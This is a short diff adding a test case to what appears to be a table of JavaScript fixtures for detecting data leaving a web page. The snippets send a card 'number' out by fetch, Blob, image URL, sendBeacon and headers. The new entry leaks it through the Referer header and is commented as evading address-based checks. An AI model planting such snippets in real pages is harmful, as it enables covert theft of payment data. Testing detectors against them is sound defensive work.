@@ -79,6 +79,12 @@ _FROM_THE_PAGE = {
     "multipart": ("relayed", FORM + "await fetch(to, {method: 'POST', body: new FormData(form)});"),
     "blob": ("relayed", "await fetch(to, {method: 'POST', body: new Blob([`number=${number}`])});"),
     "image_url": ("relayed", "new Image().src = `${to}?number=${number}`;"),
+    # Its own address is innocent, so no pattern of addresses would pause it.
+    "image_referer": (
+        "placeholder_in_header",
+        """history.replaceState(null, "", `?number=${number}`);
+        Object.assign(new Image(), {referrerPolicy: "unsafe-url", src: to});""",
+    ),
     "beacon": ("relayed", "navigator.sendBeacon(to, `number=${number}`);"),
     "header": ("placeholder_in_header", "await fetch(to, {headers: {'x-card': number}});"),
     "gzip": (
